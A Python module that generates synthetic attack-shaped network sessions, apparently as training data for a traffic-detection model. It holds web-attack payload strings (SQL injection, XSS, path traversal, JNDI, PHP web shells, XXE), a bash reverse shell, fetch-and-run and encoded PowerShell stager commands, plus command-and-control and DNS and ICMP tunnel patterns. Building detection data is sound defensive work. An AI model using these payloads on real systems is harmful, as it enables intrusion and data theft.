"""Single connections shaped like attacks. They hold telltale text and random bytes, and nothing that works."""

import base64
import string
from random import Random
from urllib.parse import quote, quote_plus

from training.traffic import messages, ordinary, text
from training.traffic.messages import browser, request, response, tool
from training.traffic.sessions import Generator, Session
from zeekml.sensors.batch import ICMP, UDP

_COMMANDS = (
    "id", "whoami", "uname -a", "cat /etc/passwd", "ls -la", "pwd", "ifconfig", "ipconfig /all", "net user", "dir",
    "systeminfo", "hostname", "netstat -an", "cat /etc/shadow",
)  # fmt: skip
_EXECUTABLES = (
    b"MZ\x90\0\x03\0\0\0\x04\0\0\0\xff\xff\0\0\xb8"
    + bytes(7)
    + b"@"
    + bytes(39)
    + b"\x0e\x1f\xba\x0e\0\xb4\t\xcd!\xb8\x01L\xcd!This program cannot be run in DOS mode.\r\r\n$",
    b"\x7fELF\x01\x01\x01" + bytes(9),
)


def _command(rng: Random) -> str:
    fetch = (
        f"cd /tmp; {rng.choice(('wget', 'curl -O'))} http://{text.address(rng)}/{text.token(rng, 1, 6)}.sh; chmod "
        "777 *; sh *.sh"
    )
    return rng.choice(
        (
            *_COMMANDS,
            fetch,
            fetch,
            f"bash -i >& /dev/tcp/{text.address(rng)}/4444 0>&1",
            f"powershell -nop -w hidden -enc {text.encoded(rng, 30, 90)}",
        )
    )


def _output(rng: Random) -> str:
    user = rng.choice(("root", "www-data", "apache", rng.choice(text.WORDS)))
    number = rng.choice((0, 33, 1000))
    return rng.choice(
        (
            f"uid={number}({user}) gid={number}({user}) groups={number}({user})\n",
            f"{user}\n",
            "nt authority\\system\r\n",
            "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin\n",
            f"Linux {rng.choice(text.WORDS)} {rng.randint(2, 6)}.{rng.randrange(20)}.0 #1 SMP x86_64 GNU/Linux\n",
            (
                f"total {rng.randrange(99)}\ndrwxr-xr-x 2 {user} {user} 4096 Jan 5 .\n-rw-r--r-- 1 {user} {user} "
                f"220 Jan 5 {rng.choice(text.WORDS)}\n"
            ),
        )
    )


def _injection(rng: Random) -> str:
    n, word, breakout = (
        rng.randrange(9999),
        rng.choice(text.WORDS),
        rng.choice(("1", "1'", "-1'", '1"', "1')", "admin'")),
    )
    columns = ",".join(
        rng.choices(
            ("NULL", "1", "2", "user()", "database()", "version()", "@@version", "password", "concat(0x7e,table_name)"),
            k=rng.randint(1, 5),
        )
    )
    sql = rng.choice(
        (
            f"OR {n}={n}",
            "or '1'='1",
            f"AND SLEEP({n % 9})",
            f"UNION ALL SELECT {columns}",
            f"ORDER BY {n % 20}",
            f"union select {columns} from {rng.choice(('users', 'information_schema.tables'))}",
            "; WAITFOR DELAY '0:0:5'",
            f"AND ascii(substr((select {word} from users limit 0,1),{n % 30},1))>{n % 127}",
            f"and updatexml(1,concat(0x7e,({columns})),1)",
        )
    )
    return rng.choice(
        (
            f"{breakout} {sql}{rng.choice(('-- -', '#', '--', ''))}",
            f"{breakout} {sql.lower()}#",
            f"{breakout} {sql.upper()}-- ",
            f"<script>alert({rng.choice((n, 'document.cookie'))})</script>",
            f'"><img src=x onerror=alert({n})>',
            f"<svg onload=prompt({n})>",
            rng.choice(("../", "..\\", "....//")) * rng.randint(2, 8)
            + rng.choice(("etc/passwd", "windows/win.ini", "etc/shadow", "WEB-INF/web.xml")),
            f"{rng.choice((';', '|', '127.0.0.1 && ', '`', '$('))}{_command(rng)}",
            _command(rng),
            f"${{jndi:{rng.choice(('ldap', 'rmi', 'dns'))}://{text.address(rng)}:1389/{word}}}",
            f"%{{(#a=@java.lang.Runtime@getRuntime().exec('{_command(rng)}'))}}",
            f"php://filter/convert.base64-encode/resource={word}.php",
            (
                f"<?php {rng.choice(('system', 'eval', 'passthru', 'shell_exec'))}("
                f"$_{rng.choice(('GET', 'POST', 'REQUEST'))}['{word}']); ?>"
            ),
            f"@eval(base64_decode($_POST[{word}]));&{word}={text.encoded(rng, 60, 400)}",
            f"system('{_command(rng)}');",
            '<?xml version="1.0"?><!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/passwd">]><a>&x;</a>',
        )
    )


def web_attack(rng: Random) -> Session:
    """The clients and servers are those of ordinary browsing, so that only the attack tells them apart."""
    host, port = ordinary.site(rng)
    injection = _injection(rng)
    escaped = rng.choice((quote_plus(injection), quote(injection, safe=""), quote(injection, safe="/(),=;:@$*'{}")))
    form, client = ordinary.form(rng, escaped), rng.choice((browser, browser, tool))(rng)
    if rng.random() < 0.1:
        client = (
            rng.choice(
                (
                    f"sqlmap/1.{rng.randrange(9)}#stable (http://sqlmap.org)",
                    "Mozilla/5.00 (Nikto/2.1.6)",
                    f"gobuster/3.{rng.randrange(7)}",
                    injection,
                )
            ),
            client[1],
        )
    target, body = (ordinary.path(rng), form.encode()) if rng.random() < 0.35 else (f"{ordinary.path(rng)}?{form}", b"")
    answer = response(
        rng, rng.choice((messages.page(rng), _output(rng).encode())), status=rng.choice((200, 200, 200, 403, 404, 500))
    )
    return Session(port, [(0, request(rng, client, host, target, body, referer=rng.random() < 0.4)), (1, answer)])


def _implant(rng: Random) -> tuple[str, list[str]]:
    """Windows' HTTP libraries as programs call them, or a request put together by hand."""
    agent = rng.choice(
        (
            messages.old_explorer(rng),
            messages.old_explorer(rng),
            browser(rng)[0],
            text.token(rng, 3, 14),
            "Mozilla/4.0",
            "Mozilla/4.0 (compatible; Win32; WinHttp.WinHttpRequest.5)",
        )
    )
    return agent, rng.choice(
        (
            [
                "Accept: */*",
                "Accept-Encoding: gzip, deflate",
                "User-Agent: {agent}",
                "Host: {host}",
                "Connection: Keep-Alive",
            ],
            ["User-Agent: {agent}", "Host: {host}", "Cache-Control: no-cache"],
            ["Accept: */*", "User-Agent: {agent}", "Host: {host}", "Connection: Keep-Alive", "Cache-Control: no-cache"],
            [
                "Cache-Control: no-cache",
                "Connection: Keep-Alive",
                "Pragma: no-cache",
                "User-Agent: {agent}",
                "Host: {host}",
            ],
            ["Connection: Keep-Alive", "User-Agent: {agent}", "Host: {host}"],
            ["Host: {host}", "Connection: Keep-Alive"],
            ["Host: {host}", "Expect: 100-continue", "Connection: Keep-Alive"],
            ["User-Agent: {agent}", "Host: {host}", "Accept: */*", "Connection: close"],
        )
    )


def _controller(rng: Random) -> tuple[str, int]:
    if rng.random() < 0.35:
        port = rng.choice((80, 80, 443, 8080, 8082, rng.randint(1025, 9999)))
        return text.address(rng) + f":{port}" * (port != 80), port
    return rng.choice((text.domain, text.generated_domain, text.throwaway_domain))(rng), 80


def _victim(rng: Random, between: str) -> str:
    system = f"Windows {rng.choice(('7', '10', '11', 'XP'))} {rng.choice(('Pro', 'Professional', 'Enterprise', 'x64'))}"
    facts = [
        text.computer(rng),
        rng.choice(("admin", "Administrator", "user", rng.choice(text.WORDS))),
        system,
        text.hexadecimal(rng, 8, 32).upper(),
        rng.choice(("Windows Defender", "No AV", "x86", "US")),
    ]
    return between.join(rng.sample(facts, rng.randint(3, 5)))


def check_in(rng: Random) -> Session:
    host, port = _controller(rng)
    folder = rng.choice(("", text.token(rng, 1, 10) + "/", text.words(rng, 1, 3, "/") + "/"))
    target = (
        "/"
        + folder
        + rng.choice(
            ("gate.php", "index.php", "panel/post.php", f"{text.token(rng, 2, 8)}.php", text.token(rng, 4, 30), "")
        )
    )
    data = rng.choice(
        (
            rng.randbytes(rng.randint(20, 600)),
            text.encoded(rng, 20, 400).encode(),
            text.hexadecimal(rng, 30, 300).upper().encode(),
            f"id={_victim(rng, '&' + text.token(rng, 1, 3) + '=')}".encode(),
        )
    )
    if data.isascii() and rng.random() < 0.5:
        target, data = f"{target}?{text.token(rng, 1, 5)}={quote(data[:200], safe='=&+/')}", b""
    asked = request(
        rng,
        _implant(rng),
        host,
        target,
        data,
        rng.choice(("application/x-www-form-urlencoded", "application/octet-stream")),
        version=rng.choice(("1.1",) * 6 + ("1.0",)),
    )
    orders = rng.choice((b"", b"OK", rng.randbytes(rng.randint(4, 900)), text.encoded(rng, 4, 300).encode()))
    return Session(port, [(0, asked), (1, response(rng, orders, status=rng.choice((200, 200, 200, 404))))])


def second_stage(rng: Random) -> Session:
    host, port = _controller(rng)
    folder = rng.choice(("", "wp-content/uploads/", "wp-includes/", "images/", text.token(rng, 2, 9) + "/"))
    target = (
        f"/{folder}{rng.choice((text.token(rng, 1, 10), rng.choice(text.WORDS)))}"
        f"{rng.choice(('.exe', '.exe', '.dll', '.bin', '.png', '.ps1', '.dat', '', '/'))}"
    )
    script = (
        "$c = New-Object System.Net.WebClient; IEX ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String("
        f"'{text.encoded(rng, 300, 900)}')))"
    )
    body = rng.choice((_EXECUTABLES[0], _EXECUTABLES[0], _EXECUTABLES[1], script.encode(), b"")) + rng.randbytes(
        rng.randint(3000, 9000)
    )
    kind = rng.choice(
        ("application/octet-stream", "application/x-msdownload", "application/x-msdos-program", "text/plain")
    )
    return Session(port, [(0, request(rng, _implant(rng), host, target)), (1, response(rng, body, kind))])


def remote_control(rng: Random) -> Session:
    """A shell on a socket, a stager, or a remote-access tool that introduces its victim."""
    port = rng.choice((4444, 4444, 443, 1337, 5555, 9001, rng.randint(1025, 20000)))
    style = rng.randrange(4)
    if style == 0:
        hello = _victim(rng, rng.choice(("|", "|'|'|", "<|>", "\0", "#", "::"))).encode(
            rng.choice(("ascii", "ascii", "utf-16-le"))
        )
        length = rng.choice((b"", b"%d\0" % len(hello), len(hello).to_bytes(4, "little")))
        return Session(port, [(0, length + hello), (1, rng.randbytes(rng.randint(1, 20)))])
    if style == 1:
        return Session(port, [(1, rng.randbytes(3) + b"\0"), (1, _EXECUTABLES[0] + rng.randbytes(8000))])
    banner, prompt = rng.choice(
        (
            (
                (
                    f"Microsoft Windows [Version {rng.choice(('6.1.7601', '10.0.19045.3803', '5.1.2600'))}]\r\n("
                    "c) Microsoft Corporation. All rights reserved.\r\n\r\n"
                ),
                rng.choice(("C:\\Windows\\system32>", f"C:\\Users\\{rng.choice(text.WORDS)}>")),
            ),
            ("", f"PS C:\\Users\\{rng.choice(text.WORDS)}> "),
            ("/bin/sh: 0: can't access tty; job control turned off\n", "$ "),
            ("", ""),
            (
                "bash: no job control in this shell\n",
                f"{rng.choice(('root', 'www-data'))}@{rng.choice(text.WORDS)}:/var/www# ",
            ),
        )
    )
    victim = int(rng.random() < 0.3)
    turns = [(victim, (banner + prompt).encode())]
    for _ in range(rng.randint(0 if prompt else 1, 3)):
        turns += [(1 - victim, _command(rng).encode() + b"\n"), (victim, (_output(rng) + prompt).encode())]
    return Session(port, turns)


def generated_lookup(rng: Random) -> Session:
    answers = [rng.randbytes(4)] if rng.random() < 0.4 else None
    name = text.generated_domain(rng) if rng.random() < 0.7 else text.throwaway_domain(rng)
    return Session(53, messages.lookup(rng, name, answers=answers), UDP)


def dns_tunnel(rng: Random) -> Session:
    alphabet = rng.choice(
        (
            "0123456789abcdef",
            "0123456789ABCDEF",
            string.ascii_lowercase + "234567",
            string.ascii_uppercase + "234567",
            text.LETTERS_AND_DIGITS + "-_",
        )
    )
    kind, zone, width, turns = (
        rng.choice((messages.A, messages.TXT, messages.TXT, messages.NULL, messages.CNAME, messages.MX)),
        text.domain(rng),
        rng.randint(30, 63),
        [],
    )
    for _ in range(rng.choice((1, 1, 1, 6))):
        data = text.token(rng, 40, 190, alphabet)
        name = ".".join([*(data[at : at + width] for at in range(0, len(data), width)), zone])
        back = text.token(rng, 10, 60, alphabet)
        answer = {
            messages.A: rng.randbytes(4),
            messages.TXT: bytes([len(back)]) + back.encode(),
            messages.NULL: rng.randbytes(rng.randint(2, 300)),
        }.get(kind, b"\0\n" * (kind == messages.MX) + messages.dns_name(f"{back}.{zone}"))
        turns += messages.lookup(rng, name, kind, [answer] if rng.random() < 0.8 else None)
    return Session(53, turns, UDP)


def ping_tunnel(rng: Random) -> Session:
    def cargo() -> bytes:
        secret = rng.choice((_output(rng), _command(rng), text.words(rng, 10, 80))).encode()
        return rng.choice(
            (secret, base64.b64encode(secret), secret.hex().encode(), b"SSH-2.0-OpenSSH_8.4\r\n" + rng.randbytes(300))
        )

    return Session(0, [(index % 2, cargo()) for index in range(rng.randint(2, 12))], ICMP)


GENERATORS: dict[str, tuple[Generator, ...]] = {
    "web": (web_attack,),
    "malware": (check_in, check_in, second_stage, second_stage, remote_control, generated_lookup),
    "exfil": (dns_tunnel, dns_tunnel, ping_tunnel),
}
